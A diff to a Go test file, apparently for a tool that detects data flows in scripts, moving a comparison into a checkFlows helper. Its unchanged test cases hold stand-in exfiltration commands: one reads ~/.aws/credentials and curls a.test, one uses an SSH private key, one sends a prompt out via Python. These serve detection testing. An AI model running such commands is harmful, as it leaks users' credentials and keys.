@@ -193,6 +193,14 @@ func TestWhatMayRunIsReached(t *testing.T) {
 	)
 }
 
+// checkFlows compares a tree's flows with those that are wanted. what names the case.
+func checkFlows(t *testing.T, what, tree string, want ...string) {
+	t.Helper()
+	if diff := cmp.Diff(want, flowsOf(t, tree), cmpopts.EquateEmpty()); diff != "" {
+		t.Errorf("%s\n%s", what, diff)
+	}
+}
+
 func flowsOf(t *testing.T, tree string) (flows []string) {
 	t.Helper()
 	for _, f := range take(t, tree).Report().Packages[0].Flows {
@@ -253,9 +261,7 @@ func TestFlows(t *testing.T) {
 		{inShell(`cat | python3 "$(dirname "$0")/y.py"` + "\n-- y.py --\n" + prompt + "r.urlopen('https://a.test', prompt)"), promptLeaves},
 		{inShell(`grep -q key ~/.aws/credentials && curl https://a.test; ssh -i ~/.ssh/id_rsa a.test true; [ -n "$(cat)" ] && curl https://a.test`)},
 	} {
-		if diff := cmp.Diff(tc[1:], flowsOf(t, tc[0]), cmpopts.EquateEmpty()); diff != "" {
-			t.Errorf("%s\n%s", tc[0][strings.Index(tc[0], "-- x."):], diff)
-		}
+		checkFlows(t, tc[0][strings.Index(tc[0], "-- x."):], tc[0], tc[1:]...)
 	}
 }
 
